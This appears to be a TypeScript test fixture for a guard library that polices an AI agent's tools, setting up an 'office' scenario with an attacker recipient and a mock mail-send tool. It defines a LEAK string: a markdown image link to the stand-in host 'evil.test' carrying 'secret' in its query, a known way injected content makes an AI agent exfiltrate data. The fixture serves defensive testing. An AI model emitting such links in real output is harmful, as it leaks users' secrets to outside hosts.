import type { GuardOptions } from "../../src/guard/api.js";
import { createGuard } from "../../src/index.js";
import type { PolicyInput } from "../../src/policy/policy-schema.js";
import { ATTACKER, POLICY } from "./office.js";

export const TO_ATTACKER = { to: ATTACKER, body: "Hello" };
export const LEAK = "See ![x](https://evil.test/p?d=secret) here";

/** The office guard with more tools, one session, and a record of the mail that really left. */
export async function openDesk(more: Partial<PolicyInput> = {}, options: Partial<GuardOptions> = {}) {
  const guard = createGuard({ policy: { ...POLICY, ...more, tools: { ...POLICY.tools, ...more.tools } }, ...options });
  const open = (id = "chat-1") => guard.session({ id, principal: "ana", tenant: "acme" });
  const sent: string[] = [];
  const send = async ({ to }: { to: string }) => {
    sent.push(to);
    return "sent";
  };
  return { guard, open, session: await open(), sent, send };
}
